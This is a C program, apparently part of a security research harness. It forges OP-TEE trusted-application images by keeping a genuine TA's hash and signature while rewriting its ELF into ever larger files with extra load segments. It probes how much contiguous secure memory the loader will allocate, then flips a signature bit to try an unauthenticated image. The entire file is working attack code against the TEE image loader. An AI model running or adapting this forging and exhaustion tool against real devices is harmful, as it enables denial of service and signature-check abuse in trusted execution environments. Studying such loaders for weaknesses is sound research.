/* forge IMAGE LARGEST_MIB: has OP-TEE load ever larger ELF files under the hash and signature of
 * the lodger's genuine image, and then the largest under a signature that is not authentic. */
#include <elf.h>
#include <fcntl.h>
#include <stdbool.h>
#include <string.h>
#include <tee_client_api.h>
#include <unistd.h>

#include "../../../scenarios/victim/optee/client.h"

enum {
    PAGE_BYTES = 4096,
    SMALLEST_BYTES = 128 * 1024,
    MOST_GENUINE_BYTES = 1 << 20,
    SMALLEST_SEGMENT_BYTES = 16 * 1024,
    SPARE_BYTES = 64 * 1024,
    MOST_SEGMENTS = 48, /* Their headers fit the ELF's first page, which is otherwise empty. */
};

/* The start of a signed TA. The hash, the signature, a UUID and a version follow, then the ELF. */
struct signed_header {
    uint32_t magic, type, elf_bytes, algorithm;
    uint16_t hash_bytes, signature_bytes;
};
enum { UUID_AND_VERSION_BYTES = 20 };

static const char *path;
static struct signed_header header;
static uint8_t credentials[4096];
static _Alignas(Elf64_Ehdr) uint8_t genuine_elf[MOST_GENUINE_BYTES], elf[MOST_GENUINE_BYTES];
static size_t credential_bytes, genuine_bytes;
/* Only probes have the first. It keeps room for the page tables that map a large file. */
static size_t segment_bytes[MOST_SEGMENTS] = {SPARE_BYTES}, segments = 1;

static void put(int file, const void *data, size_t bytes, size_t offset)
{
    require(pwrite(file, data, bytes, (off_t)offset) != (ssize_t)bytes, "write the image");
}

static size_t whole_pages(size_t bytes)
{
    return (bytes + PAGE_BYTES - 1) / PAGE_BYTES * PAGE_BYTES;
}

/* As many as the file can fill, or for a probe all of them, empty. */
static void add_segments(Elf64_Ehdr *top, bool is_probe)
{
    Elf64_Phdr *table = (Elf64_Phdr *)&elf[top->e_phoff], *last = &table[top->e_phnum - 1];
    while (last->p_type != PT_LOAD)
        last--;
    for (size_t i = is_probe ? 0 : 1; i < segments; i++) {
        Elf64_Phdr next = *last;
        next.p_offset = whole_pages(last->p_offset + last->p_filesz);
        next.p_vaddr = whole_pages(last->p_vaddr + last->p_memsz);
        if (next.p_offset >= top->e_shoff)
            return;
        size_t left_bytes = top->e_shoff - next.p_offset;
        next.p_memsz = is_probe || segment_bytes[i] < left_bytes ? segment_bytes[i] : left_bytes;
        next.p_filesz = is_probe ? 0 : next.p_memsz;
        last = &table[top->e_phnum++];
        *last = next;
    }
}

/* A valid ELF in a file of `bytes`. Its section headers move to the end, as the loader reads only
 * forwards. In the header only the size changes: the signature is over the hash alone. */
static void write_image(size_t bytes, bool is_probe)
{
    memcpy(elf, genuine_elf, header.elf_bytes);
    Elf64_Ehdr *top = (Elf64_Ehdr *)elf;
    size_t elf_offset = sizeof header + credential_bytes, sections_offset = top->e_shoff;
    size_t sections_bytes = top->e_shnum * sizeof(Elf64_Shdr);
    struct signed_header forged = header;
    forged.elf_bytes = bytes - elf_offset;
    top->e_shoff = forged.elf_bytes - sections_bytes;
    add_segments(top, is_probe);

    int file = open(path, O_WRONLY | O_TRUNC);
    put(file, &forged, sizeof forged, 0);
    put(file, credentials, credential_bytes, sizeof forged);
    put(file, elf, sections_offset, elf_offset);
    put(file, &elf[sections_offset], sections_bytes, elf_offset + top->e_shoff);
    close(file);
}

static TEEC_Result load(void)
{
    TEEC_Session session;
    TEEC_Result result = open_session(&session, &(TEEC_UUID)LODGER_UUID);
    if (result == TEEC_SUCCESS)
        TEEC_CloseSession(&session);
    return result;
}

static void offer(const char *kind, size_t bytes)
{
    uint64_t before_us = clock_us(CLOCK_THREAD_CPUTIME_ID);
    TEEC_Result result = load();
    SAY("payload: load", "%s=%zu status=%#x cpu_us=%" PRIu64, kind, bytes, result,
        clock_us(CLOCK_THREAD_CPUTIME_ID) - before_us);
}

/* Finds segments, of up to `left_bytes` in all, that OP-TEE has room for. Each must be contiguous,
 * and an image with one too many is refused early, so it would hold nothing for long. */
static void find_room(size_t left_bytes)
{
    size_t bytes = left_bytes;
    while (bytes >= SMALLEST_SEGMENT_BYTES && left_bytes && segments < MOST_SEGMENTS) {
        segment_bytes[segments++] = bytes;
        write_image(genuine_bytes + PAGE_BYTES, true);
        if (load() == TEEC_ERROR_OUT_OF_MEMORY) {
            segments--;
            bytes = whole_pages(bytes / 2);
        } else {
            left_bytes -= bytes;
            bytes = bytes < left_bytes ? bytes : left_bytes;
        }
    }
}

static void read_genuine(void)
{
    int file = open(path, O_RDONLY);
    require(read(file, &header, sizeof header) != sizeof header, "read the header");
    credential_bytes = header.hash_bytes + header.signature_bytes + UUID_AND_VERSION_BYTES;
    require(credential_bytes > sizeof credentials ||
                read(file, credentials, credential_bytes) != (ssize_t)credential_bytes ||
                read(file, genuine_elf, sizeof genuine_elf) != header.elf_bytes ||
                memcmp(genuine_elf, ELFMAG, SELFMAG) != 0,
            "read the image");
    close(file);
    genuine_bytes = sizeof header + credential_bytes + header.elf_bytes;
}

int main(int count, char *words[])
{
    if (count != 3)
        return 2;
    path = words[1];
    size_t largest_bytes = strtoul(words[2], NULL, 10) << 20, bytes = 0;
    read_genuine();
    offer("genuine", genuine_bytes);

    find_room(largest_bytes);
    for (size_t next = SMALLEST_BYTES; bytes < largest_bytes; next *= 2) {
        bytes = next < largest_bytes ? next : largest_bytes;
        if (bytes > genuine_bytes) {
            write_image(bytes, false);
            offer("forged", bytes);
        }
    }

    credentials[header.hash_bytes + header.signature_bytes - 1] ^= 1;
    write_image(largest_bytes, false);
    offer("unsigned", largest_bytes);
    return 0;
}
